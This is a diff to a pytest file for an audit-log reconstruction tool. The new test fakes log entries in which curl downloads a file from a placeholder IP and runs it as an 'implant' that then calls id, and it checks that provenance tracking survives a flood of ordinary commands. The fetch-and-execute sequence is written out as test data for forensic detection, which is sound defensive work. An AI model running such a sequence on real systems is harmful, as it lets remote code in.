@@ -3,6 +3,7 @@ from dataclasses import replace
 import pytest
 
 from backtrail_ingest.logs.audit.ordering import WINDOW
+from backtrail_ingest.logs.reconstruct import files, processes
 from bench.logs.writer import UNSET, Task
 
 EXEC_ONLY = {"execve"}
@@ -206,3 +207,18 @@ def test_a_process_has_the_keys_of_the_rules_that_it_matched(graph, log, lines):
     keys = ['"fork"', '"exec"', b"identity\x01read".hex()]
     graph.load([line.replace("key=(null)", f"key={key}") for line, key in zip(lines, keys, strict=True)])
     assert graph.facts("exe:/usr/bin/id").audit_keys == ["exec", "identity", "read"]
+
+
+def test_an_idle_implant_and_its_file_outlast_a_flood_of_ordinary_commands(graph, log, lines, monkeypatch):
+    monkeypatch.setattr(processes, "_MAX_PROCESSES", 40)
+    monkeypatch.setattr(files, "_MAX_FILES", 40)
+    log.rules = {"execve"}
+    log.spawn(Task(100), 200, "/usr/bin/curl", "-o", "/tmp/x", "http://192.0.2.7/x")
+    implant = log.spawn(Task(100), 201, "/tmp/x")
+    for number in range(200):
+        log.spawn(Task(100), 300 + 2 * number, "/usr/bin/cat", f"/srv/{number}")
+    log.spawn(implant, 900, "/usr/bin/id")
+    log.spawn(Task(100), 910, "/tmp/x")
+    graph.load(lines)
+    assert {"x 201", "curl 200"} <= graph.causes("pid:900")
+    assert "curl 200" in graph.causes("pid:910")
